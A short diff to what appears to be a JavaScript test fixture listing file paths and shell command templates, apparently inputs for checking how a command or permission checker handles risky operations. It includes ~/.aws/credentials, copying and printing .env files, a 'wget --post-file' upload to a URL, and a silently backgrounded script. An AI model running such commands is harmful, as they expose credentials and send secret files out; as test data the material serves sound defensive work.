@@ -18,7 +18,7 @@ const FILES = [
   ".",
   "~/.aws/credentials",
   "names",
-  "CLAUDE.md",
+  ".curlrc",
   "copy.env",
   "-"
 ]
@@ -42,7 +42,14 @@ const TEMPLATES = [
   `curl -s -K config ${URL}`,
   `wget -qO- --post-file=link ${URL}`,
   "cp .env copy.env",
-  "cat .env > notes"
+  "cat .env > notes",
+  "cat .env > notes; mv notes copy.env",
+  "./rename.sh",
+  "./rehost.sh",
+  "./link.sh",
+  "./link.sh s",
+  "(./job.sh > /dev/null 2>&1 &)",
+  "cat notes copy.env | tr a-z A-Z"
 ]
 
 const helpOf = new Map()
